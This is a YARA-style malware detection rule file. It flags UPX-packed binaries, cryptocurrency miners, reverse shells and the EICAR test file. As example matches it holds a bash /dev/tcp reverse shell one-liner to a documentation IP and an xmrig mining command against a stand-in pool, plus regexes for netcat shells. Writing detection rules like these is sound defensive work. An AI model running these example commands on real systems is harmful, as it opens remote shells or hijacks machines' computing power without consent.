// Rules over the bytes of the sample and of what it writes. docs/rules.md explains the format.

rule upx_packed
{
    meta:
        title = "Is packed with UPX"
        severity = "low"
        tactic = "stealth"
        attack = "T1027.002"
        example = "UPX! UPX! UPX! This file is packed with the UPX executable packer"
        near_miss = "upx is a packer"
    strings:
        $magic = "UPX!"
        $notice = "packed with the UPX"
    condition:
        #magic >= 3 or all of them
}

rule miner_strings
{
    meta:
        title = "Contains a cryptocurrency miner"
        severity = "medium"
        tactic = "impact"
        attack = "T1496.001"
        words = "used"
        example = "xmrig -o stratum+tcp://pool.example:3333 --donate-level 1"
        near_miss = "pkill xmrig"
    strings:
        $word_pool = /stratum[0-9]?\+(tcp|ssl):\/\//
        $word_algorithm = /cryptonight|randomx|rx\/0/
        $word_option = "donate-level"
        $word_name = "xmrig" nocase
        $used = /stratum[0-9]?\+(tcp|ssl):\/\/[a-zA-Z0-9$%{]|--donate-level[= ][0-9]/
    condition:
        // A script may only list the words. A program, or memory, which has no name, has them to use them.
        3 of ($word*) and ($used or filetype == "ELF" or filetype == "EXE" or filename == "")
}

rule reverse_shell_source
{
    meta:
        title = "Contains a reverse shell"
        severity = "medium"
        tactic = "command-and-control"
        attack = "T1059.004"
        words = "used"
        example = "bash -i >& /dev/tcp/192.0.2.1/4444 0>&1"
        near_miss = "echo > /dev/tcp/192.0.2.1/80"
    strings:
        $bash = /sh -i ?[>0-9& ]{1,8}\/dev\/(tcp|udp)\//
        $netcat = /\bnc(at)? [^\n]{0,60}-e \/bin\/(ba)?sh/
    condition:
        any of them
}

rule eicar_test_file
{
    meta:
        title = "Is the EICAR antivirus test file"
        severity = "critical"
        tactic = "signature"
        attack = "T1204.002"
        example = "$EICAR-STANDARD-ANTIVIRUS-TEST-FILE!$"
        near_miss = "See the EICAR test file."
    strings:
        $marker = /\$EICAR-STANDARD-ANTIVIRUS-TEST-FILE!\$/
    condition:
        $marker
}
